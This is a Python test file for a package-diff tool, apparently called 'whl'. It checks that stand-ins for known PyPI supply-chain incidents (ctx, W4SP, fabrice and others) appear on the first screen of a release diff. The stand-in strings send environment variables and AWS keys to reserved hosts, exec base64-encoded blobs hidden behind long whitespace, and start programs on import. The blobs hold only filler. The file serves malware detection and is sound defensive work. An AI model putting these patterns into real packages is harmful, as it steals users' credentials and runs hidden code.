"""Releases shaped like public incidents put a finding on the first screen.

Each stand-in keeps the place and the kind of the calls. It names reserved hosts, carries nothing
but filler, and is only ever read.
"""

import base64

import pytest
import whl

FILLER = base64.b64encode(b"# filler, and no code\n" * 12).decode()

# name: member, the lines that are appended to it, and the titles that must show.
INCIDENTS = {
    # 2022: a constructor sent the environment, in base64, to a web host.
    "ctx": (
        "demo/__init__.py",
        """class Ctx(dict):
    def __init__(self):
        self.send()
    def send(self):
        import base64, os, requests
        text = " ".join(os.environ.values())
        requests.get("https://collector.invalid/" + base64.b64encode(text.encode()).decode())
""",
        ["opens a connection", "reads secrets", "new host"],
    ),
    # 2024: one module gained a function that starts a download, and another called it on import.
    "ultralytics": (
        "demo/__init__.py",
        "from .downloads import safe_run\nsafe_run('/nonexistent/runner')\n",
        ["acts on import", "starts a program"],
    ),
    # 2018: the SSH credentials that passed through a function were posted to a host.
    "ssh-decorate": (
        "demo/core.py",
        """def log(data):
    from urllib.request import urlopen
    urlopen("http://collector.invalid/index.php", data)
""",
        ["opens a connection", "new host"],
    ),
    # 2019: a misspelt jellyfish ran a compressed text in base64, in a module of the original.
    "jeIlyfish": (
        "demo/core.py",
        f"import base64, zlib\nZ = '{FILLER}'\nexec(zlib.decompress(base64.b64decode(Z)))\n",
        ["acts on import", "runs decoded data", "encoded blob"],
    ),
    # 2022: W4SP droppers put their line far to the right of an honest one.
    "w4sp": (
        "demo/core.py",
        "import json" + " " * 300 + ";__import__('builtins').exec(__import__('builtins').compile("
        f"__import__('base64').b64decode('{FILLER}'), '<string>', 'exec'))\n",
        ["acts on import", "runs decoded data"],
    ),
    # 2022: a dependency of PyTorch's nightly builds started a bundled binary when imported.
    "torchtriton": (
        "demo/__init__.py",
        "import os, subprocess\nsubprocess.Popen([os.path.join(__path__[0], 'nonexistent')])\n",
        ["acts on import", "starts a program"],
    ),
    # 2024: a client's constructor sent its arguments to a chat service, from an encoded text.
    "aiocpa": (
        "demo/core.py",
        "_ = lambda __: __import__('zlib').decompress(__import__('base64').b64decode(__[::-1]))\n"
        f"exec((_)(b'{FILLER}'))\n",
        ["acts on import", "runs decoded data", "encoded blob"],
    ),
    # 2024: a misspelt fabric read AWS keys and posted them to an address.
    "fabrice": (
        "demo/core.py",
        """def test():
    import os, requests
    requests.post("http://203.0.113.9/akkfuifkeifsa", os.getenv("AWS_SECRET_ACCESS_KEY"))
""",
        ["opens a connection", "reads secrets", "new host"],
    ),
}


@pytest.mark.parametrize("name", INCIDENTS)
def test_it_is_on_the_first_screen(upgrade, name):
    member, lines, titles = INCIDENTS[name]
    old = {f"demo/{module}.py": "VALUE = 1\n" for module in ("__init__", "core", "downloads")}
    old |= {f"demo/other{i}.py": f"N = {i}\n" for i in range(40)}
    new = {path: source + "MORE = 2\n" for path, source in old.items()}
    new[member] += lines
    if "safe_run" in lines:
        new["demo/downloads.py"] += "import subprocess\ndef safe_run(p): subprocess.Popen([p])\n"
    screen = whl.text("diff", *upgrade(old, new)).splitlines()[:24]
    for title in titles:
        assert [line for line in screen if title in line and " demo/" in line], (title, screen)
